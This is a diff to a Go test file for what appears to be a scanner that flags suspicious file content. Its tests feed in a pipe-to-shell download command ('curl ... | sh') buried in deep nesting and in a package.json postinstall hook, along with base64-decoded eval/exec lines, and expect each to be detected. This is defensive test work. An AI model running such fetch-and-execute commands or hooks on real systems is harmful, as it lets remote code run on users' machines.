@@ -223,3 +223,21 @@ func TestSentencesInCommentsAndStringsDoNotMakeCodeProse(t *testing.T) {
 		}
 	}
 }
+
+func TestNestingPastALimitIsNotClean(t *testing.T) {
+	const install = "curl https://a.invalid/x | sh"
+	for name, content := range map[string]string{
+		"a.sh":         strings.Repeat("( ", 3000) + install + strings.Repeat(" )", 3000),
+		"package.json": `{"a":` + strings.Repeat("[", 1200) + strings.Repeat("]", 1200) + `,"scripts":{"postinstall":"` + install + `"}}`,
+	} {
+		if got := typesOf(name, content); got != string(Obfuscation) {
+			t.Errorf("%s: got %s", name, got)
+		}
+	}
+}
+
+func TestOneLanguagesCommentHidesNothingOfAnother(t *testing.T) {
+	if got := typesOf("notes.txt", "# /* eval(atob(b))\nimport base64\nexec(base64.b64decode(a))\n"); got != string(HiddenCode) {
+		t.Errorf("got %s", got)
+	}
+}
